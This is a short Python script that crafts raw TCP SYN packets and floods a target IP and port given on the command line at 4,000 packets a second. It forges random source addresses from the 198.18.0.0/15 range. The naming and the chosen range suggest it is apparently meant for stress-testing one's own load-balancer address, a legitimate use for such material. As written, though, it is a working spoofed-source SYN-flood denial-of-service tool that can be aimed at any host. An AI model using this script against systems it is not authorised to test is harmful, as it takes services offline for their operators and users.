# SPDX-License-Identifier: GPL-2.0-only OR BSD-2-Clause
"""Usage: flood.py VIP4 PORT SECONDS

Sends 4,000 SYNs a second from 198.18.0.0/15, where no host answers.
"""

import random
import socket
import struct
import sys
import time

BURST = 200
PAUSE = 0.05


def syn(source: bytes, vip: bytes, port: int) -> bytes:
    tcp = struct.pack("!HHI4xBBH", random.randrange(1024, 65536), port, random.getrandbits(32),
                      0x50, 2, 65535)
    total = int.from_bytes(source + vip + struct.pack("!HH", 6, 20) + tcp, "big") % 0xffff
    return (struct.pack("!B7xBB2x", 0x45, 64, 6) + source + vip + tcp
            + struct.pack("!H2x", 0xffff - total))


def flood(vip: str, port: int, seconds: float) -> None:
    with socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_RAW) as raw:
        for _ in range(int(seconds / PAUSE)):
            for _ in range(BURST):
                source = (0xc6120000 + random.getrandbits(17)).to_bytes(4, "big")
                raw.sendto(syn(source, socket.inet_aton(vip), port), (vip, 0))
            time.sleep(PAUSE)


if __name__ == "__main__":
    flood(sys.argv[1], int(sys.argv[2]), float(sys.argv[3]))
